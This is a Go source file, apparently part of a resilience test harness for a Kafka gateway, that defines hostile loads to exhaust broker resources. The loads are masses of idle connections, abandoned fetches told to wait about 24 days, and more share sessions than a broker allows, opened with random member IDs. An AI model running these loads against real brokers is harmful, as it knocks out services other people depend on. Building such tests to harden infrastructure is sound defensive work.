package hostile

import (
	"crypto/rand"
	"encoding/base64"
	"math"
	"time"

	"github.com/twmb/franz-go/pkg/kmsg"
)

var slotLoads = []Load{
	{Name: "idle-connections", Connections: 1775, send: (*client).awaitClose},
	{Name: "abandoned-fetches", Connections: 200, send: abandonFetch},
	// A broker allows 2,000 share sessions.
	{Name: "share-sessions", Connections: 2100, send: func(c *client) error {
		if err := c.ask(OpenShareSession(c.topic)); err != nil {
			return err
		}
		return c.awaitClose()
	}},
}

// abandonFetch asks a broker to wait for 24 days. A broker does not notice a reset until it has answered.
func abandonFetch(c *client) error {
	request := fetchFromStart(WideTopic)
	request.MinBytes, request.MaxWaitMillis = 1, math.MaxInt32
	if err := c.write(c.conn.Frame(request)); err != nil {
		return err
	}
	time.Sleep(100 * time.Millisecond) // for the gateway to pass it on
	return errLeft
}

// OpenShareSession returns the first ShareFetch of a new member, which no broker checks against the group.
func OpenShareSession(group string) *kmsg.ShareFetchRequest {
	var id [16]byte
	rand.Read(id[:])
	return &kmsg.ShareFetchRequest{
		Version: 1, GroupID: &group, MemberID: new(base64.RawURLEncoding.EncodeToString(id[:])), MaxBytes: mebibyte, MaxRecords: 1, BatchSize: 1,
	}
}
